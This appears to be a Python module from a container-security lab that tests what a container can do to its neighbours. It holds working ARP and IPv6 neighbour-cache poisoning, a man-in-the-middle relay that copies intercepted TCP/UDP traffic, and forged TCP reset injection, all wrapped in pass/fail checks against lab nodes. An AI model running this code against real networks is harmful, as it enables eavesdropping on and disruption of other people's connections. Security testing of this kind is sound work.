"""What a container can do to its neighbours with Docker's default capabilities.

Attackers are told their victims' addresses, so each attack is tested apart from the scan.
"""

import contextlib
import socket
import struct
import time
from collections.abc import Iterable
from ipaddress import ip_address

from . import frames, probes
from .connection import Connection
from .node import Node, family_of
from .probes import Outcome
from .servers import Server
from .system import LabError
from .timing import SILENCE
from .wire import ETH_P_ALL, Wire

SOL_PACKET, PACKET_VNET_HDR, VNET_HEADER_SIZE = 263, 15, 10


def question(asker: Node, address: str) -> bytes:
    """The ARP request or neighbour solicitation for an address."""
    mac = asker.mac
    if ":" not in address:
        return frames.arp(frames.ARP_REQUEST, mac, asker.ip(4), address)
    group = frames.solicited_node(address)
    packet = frames.neighbour_solicit(asker.ip(6), group, address, mac)
    return frames.ethernet(mac, frames.multicast_mac(group), packet)


def answered_address(frame: bytes) -> str | None:
    """The address that an ARP reply or neighbour advertisement speaks for."""
    if frame[12:14] == frames.ETH_ARP.to_bytes(2) and frame[21] == frames.ARP_REPLY:
        return str(ip_address(frame[28:32]))
    packet = frames.parse(frame)
    if packet and packet.protocol == frames.ICMPV6 and packet.payload[0] == frames.NEIGHBOUR_ADVERT:
        return str(ip_address(packet.payload[8:24]))
    return None


def scan(attacker: Node, addresses: Iterable[str]) -> set[str]:
    """Those of the addresses for which ARP or NDP gets an answer."""
    asked = set(addresses)
    with Wire(attacker) as wire:
        wire.send(*(question(attacker, address) for address in asked))
        answers = {answered_address(frame) for frame in wire.arrivals()}
    return {address for address in asked if address in answers}


def poison(attacker: Node, victim: Node, address: str) -> bool:
    """Claims `address`. Returns whether the victim's neighbour cache believes it."""
    mac, victim_mac = attacker.mac, victim.mac
    if ":" in address:
        packets = [
            frames.neighbour_solicit(address, victim.ip(6), victim.ip(6), mac),
            # The source is honest here; only the claim inside is not.
            frames.neighbour_advert(attacker.ip(6), victim.ip(6), address, mac),
        ]
        lies = [frames.ethernet(mac, victim_mac, packet) for packet in packets]
    else:
        operations = (frames.ARP_REQUEST, frames.ARP_REPLY)
        lies = [frames.arp(op, mac, address, victim.ip(4), victim_mac) for op in operations]
    with Wire(attacker) as wire:
        wire.send(*lies)
    time.sleep(SILENCE / 10)
    return victim.neighbour(address) == mac


class Eavesdropper(Server):
    """Poisons two victims, and relays what they send each other while keeping a copy."""

    def __init__(self, attacker: Node, one: Node, other: Node, version: int = 4):
        super().__init__()
        self.packets: list[frames.Packet] = []
        self._attacker, self._mac = attacker, attacker.mac
        self._victims = (one, other)
        self._macs = {victim.ip(version): victim.mac for victim in self._victims}
        relay = attacker.socket(socket.AF_PACKET, socket.SOCK_RAW)
        # Checksums are left unfinished on a veth. This header carries that fact along.
        relay.setsockopt(SOL_PACKET, PACKET_VNET_HDR, 1)
        relay.bind((attacker.interface, ETH_P_ALL))
        self._handlers[relay] = self._relay
        self._thread.start()
        self.poisoned = poison(attacker, one, other.ip(version))
        self.poisoned |= poison(attacker, other, one.ip(version))

    def close(self) -> None:
        super().close()
        for victim in self._victims:
            victim.forget_neighbours()

    def _relay(self, sock: socket.socket) -> None:
        data, (_, _, direction, *_) = sock.recvfrom(1 << 17)
        offloads, frame = data[:VNET_HEADER_SIZE], data[VNET_HEADER_SIZE:]
        packet = frames.parse(frame)
        if direction != socket.PACKET_HOST or not packet or packet.target not in self._macs:
            return
        if packet.protocol in (frames.TCP, frames.UDP):
            self.packets.append(packet)
            macs = frames.packed_mac(self._macs[packet.target]) + frames.packed_mac(self._mac)
            sock.send(offloads + macs + frame[12:])

    def heard(self, secret: bytes) -> bool:
        return any(secret in packet.payload for packet in self.packets)

    def reset_connections(self) -> None:
        """Follows each overheard TCP segment with a reset in its sender's name."""
        with Wire(self._attacker) as wire:
            for seen in [packet for packet in self.packets if packet.protocol == frames.TCP]:
                source_port, port, seq, offset = struct.unpack_from("!HHI4xB", seen.payload)
                following = (seq + len(seen.payload) - (offset >> 4) * 4) % 2**32
                ends = (seen.source, seen.target)
                segment = frames.tcp(*ends, source_port, port, frames.RST, following)
                packet = frames.ip(*ends, frames.TCP, segment)
                wire.send(frames.ethernet(self._mac, self._macs[seen.target], packet))


def _converse(connection: Connection, message: bytes = b"") -> None:
    """An attack proves nothing unless its victims were talking."""
    if connection.say(message=message) is not Outcome.PASSED:
        raise LabError(f"{connection.probe} does not work")


def sniff(attacker: Node, client: Node, server: Node, port: int, version: int = 4) -> bool:
    """Whether the attacker can read what the client sends to an Echo on the server."""
    secret = probes.token()
    with Connection(client, server.ip(version), port) as connection:
        _converse(connection)
        with Eavesdropper(attacker, client, server, version) as spy:
            _converse(connection, secret)
            return spy.heard(secret)


def reset(attacker: Node, client: Node, server: Node, port: int, version: int = 4) -> bool:
    """Whether the attacker can end the client's connection to an Echo on the server."""
    with Connection(client, server.ip(version), port) as connection:
        _converse(connection)
        with Eavesdropper(attacker, client, server, version) as spy:
            _converse(connection)
            spy.reset_connections()
            return connection.say() is not Outcome.PASSED


def reach(attacker: Node, address: str, port: int) -> bool:
    """Whether a TCP service, such as one of the host's, accepts the attacker's connection."""
    with attacker.socket(family_of(address), socket.SOCK_STREAM) as sock:
        sock.settimeout(SILENCE)
        with contextlib.suppress(TimeoutError, ConnectionRefusedError):
            sock.connect((address, port))
            return True
    return False
